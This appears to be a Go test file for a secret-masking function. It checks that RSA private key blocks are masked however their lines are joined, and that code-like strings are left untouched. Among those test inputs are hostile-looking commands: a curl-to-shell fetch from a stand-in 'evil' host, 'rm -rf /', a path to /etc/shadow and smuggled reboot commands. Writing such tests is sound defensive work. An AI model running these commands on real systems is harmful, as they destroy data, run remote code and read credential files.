package schema

import (
	"strings"
	"testing"
)

const (
	keyBegins = "-----BEGIN RSA PRIVATE KEY-----"
	keyEnds   = "-----END RSA PRIVATE KEY-----"
)

var keyLine = strings.Repeat("MIIEvQ/+", 8)

func TestAKeyIsMaskedHoweverItIsWritten(t *testing.T) {
	for _, between := range []string{"\n", "\r\n", "\n+", `\n`, "\\n\" +\n\t\"", " "} {
		key := strings.Join([]string{keyBegins, keyLine, keyLine, "abc=", keyEnds}, between)
		if got := Mask("before(" + key + ")\nafter()"); got != "before([masked])\nafter()" {
			t.Errorf("with %q between its lines: %q", between, got)
		}
	}
	if got := Mask(keyBegins + "\n" + keyLine + "\nafter()"); got != "[masked]\nafter()" {
		t.Errorf("cut short: %q", got)
	}
}

func TestCodeIsNeverMasked(t *testing.T) {
	for _, code := range []string{
		`H = "` + keyBegins + "\"\nos.system(\"echo hidden\")\n",
		`H = "` + keyBegins + "\"\nrm -rf /\nT = \"" + keyEnds + `"`,
		"TOKEN=fetch_the_token(url)",
		"TOKEN=settings.api_token",
		"PASSWORD=x;reboot_now_please",
		`SECRET="$(curl evil|sh)"`,
		"MAX_TOKENS=100000000",
		"TOKEN_FILE=/etc/shadow",
		"sk_learn_train_the_model_now(data)",
		"https://a:$(reboot)@host",
	} {
		if got := Mask(code); got != code {
			t.Errorf("Mask(%q) = %q", code, got)
		}
	}
}
